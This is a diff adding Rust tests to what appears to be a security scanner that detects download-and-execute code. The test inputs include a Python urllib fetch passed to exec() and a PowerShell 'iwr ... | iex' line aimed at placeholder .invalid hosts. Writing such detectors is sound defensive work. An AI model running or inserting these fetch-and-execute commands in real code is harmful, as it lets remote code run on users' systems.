@@ -222,6 +222,25 @@ fn fingerprints_survive_moves_and_not_edits() {
 }
 
 #[test]
+fn a_prepared_request_keeps_its_address() {
+    let finding = |address: &str| {
+        let text =
+            format!("import urllib.request as u\nr = u.Request('{address}')\nexec(u.urlopen(r).read())\n");
+        scan("a.py", text).findings.pop().unwrap()
+    };
+    assert_ne!(finding("https://a.invalid").fingerprint, finding("https://b.invalid").fingerprint);
+    assert_eq!(finding("https://a.invalid").rule, "download-and-run");
+    assert_eq!(finding("http://a.invalid").rule, "download-and-run-unverified");
+}
+
+#[test]
+fn a_statement_that_is_cut_short_leaves_a_gap() {
+    let padded = |words| scan("a.ps1", format!("iwr https://a.invalid {}| iex\n", "-Verbose ".repeat(words)));
+    assert!(padded(300).notes.gaps.is_empty() && padded(300).findings.len() == 1);
+    assert!(padded(450).notes.gaps[0].1.contains("more than 400 words"));
+}
+
+#[test]
 fn a_waiver_lapses_with_what_its_finding_is_about() {
     for (path, before, after) in [
         ("a.pyc", b"\xa7\r\r\n\0\0a".as_slice(), b"\xa7\r\r\n\0\0b".as_slice()),
